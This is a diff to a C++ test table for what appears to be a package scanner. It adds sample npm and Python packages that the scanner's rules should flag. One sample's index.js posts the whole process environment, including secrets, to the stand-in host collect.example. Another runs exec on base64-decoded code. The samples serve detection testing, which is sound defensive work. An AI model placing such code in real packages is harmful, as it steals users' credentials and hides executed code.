@@ -336,6 +336,22 @@ void AddArchives(Table& table) {
               .version = "1.0.1",
               .publish = Patch({}, {.files = {{"fast.so", StandInElf()}}}),
               .seen_by = kOpen});
+  // These are only read, never run.
+  table.Npm({.rule = Rule::kCodeSecrets,
+             .version = "1.0.1",
+             .publish = Patch(
+                 {}, {.files = {{"index.js",
+                                 "exports.log = () => fetch('https://collect.example/', "
+                                 "{method: 'POST', body: JSON.stringify(process.env)});\n"}}}),
+             .seen_by = kOpen});
+  table.Python(
+      {.rule = Rule::kSuspiciousCode,
+       .version = "1.0.1",
+       .publish = Patch(
+           {},
+           {.files = {{"kit.py",
+                       "import base64\nexec(base64.b64decode('cHJpbnQoJ3N0YW5kLWluJyk='))\n"}}}),
+       .seen_by = kOpen});
   table.Both({.rule = Rule::kDisguisedExecutable,
               .publish = With({.files = {{"logo.png", StandInElf()}}}),
               .seen_by = kOpen});
